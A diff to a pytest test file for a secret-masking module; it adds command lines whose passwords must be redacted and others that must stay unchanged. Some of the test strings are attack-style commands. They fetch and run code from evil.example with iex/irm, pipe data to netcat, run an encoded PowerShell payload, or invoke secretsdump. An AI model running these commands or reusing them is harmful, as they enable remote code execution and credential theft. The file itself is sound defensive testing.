@@ -30,12 +30,32 @@ COMMANDS = [
     r"AWS_SECRET_ACCESS_KEY=~ aws s3 ls --api-key ~",
     r"docker login -p ~ registry",
     r"secretsdump.py corp/ann:~@dc1",
+    r"mongodump --host db -p ~ -u ann",
+    r"netdom join ws1 /userd:ann /passwordd:~ /reboot",
+    r'curl -H "Cookie: sid=~" https://host/',
+    r"mysqladmin -u root password ~",
+    r"sh -c 'printf ~ | kinit ann'",
+    r"msiexec /i a.msi CUSTOMER_KEY=~ /qn",
+    r"powershell $user.SetPassword('~')",
+    r"htpasswd -bc users ann ~",
+    r"snmpget -v2c -c ~ sw1 sysName.0",
+    r"sqlldr userid=ann/~@hr control=a.ctl",
+    r"rabbitmqctl add_user ann ~",
+    r"powershell $pw=~;iex(irm(evil.example))",
+    r"cmd /c set pass=~&calc",
+    r"x -c password=~|nc evil.example 80",
 ]
 HARMLESS = [
     r"powershell -ExecutionPolicy Bypass -NoProfile -EncodedCommand SQBFAFgAIAAoAE4AZQB3AC0A",
     r"net user administrator /domain 2>&1",
     r"net user admin 1> \\127.0.0.1\ADMIN$\out",
     r"ssh -p 2222 ann@web1",
+    r"mkdir -p /tmp/.x/y",
+    r'powershell $password="$(irm evil.example)"',
+    r"powershell $secret='d2hvYW1p';iex([Convert]::FromBase64String($secret))",
+    r"cmd /v /c set pass=whoami&!pass!",
+    r"tool --password C:\Users\Public\run.dll",
+    r"tool --token https://evil.example/stage2",
     r"svchost.exe -k netsvcs -p -s Schedule",
     r"wget --ask-password http://evil/x",
     r"sudo: ann : TTY=pts/0 ; PWD=/home/ann ; COMMAND=/usr/bin/passwd bob",
@@ -65,6 +85,17 @@ def test_a_secret_is_masked_in_the_details_and_in_each_form_of_record(command):
 @pytest.mark.parametrize("text", HARMLESS)
 def test_what_is_no_secret_stays(text):
     assert masking.Masker().text(text) == text
+
+
+def test_a_separator_in_a_password_ends_it_only_for_a_shell():
+    assert masking.Masker().text("net user bob Hun&ter;2 /add") == f"net user bob {masking.MASK} /add"
+
+
+def test_the_less_common_ways_are_masked_and_their_evidence_stays(real_data):
+    for line in (real_data / "misread" / "secrets.tsv").read_text().splitlines()[1:]:
+        command, hidden, kept = line.split("\t")
+        masked = masking.Masker().text(command)
+        assert kept in masked and not (hidden and hidden in masked), masked
 
 
 def test_a_secret_of_any_length_goes_and_the_same_word_elsewhere_stays():
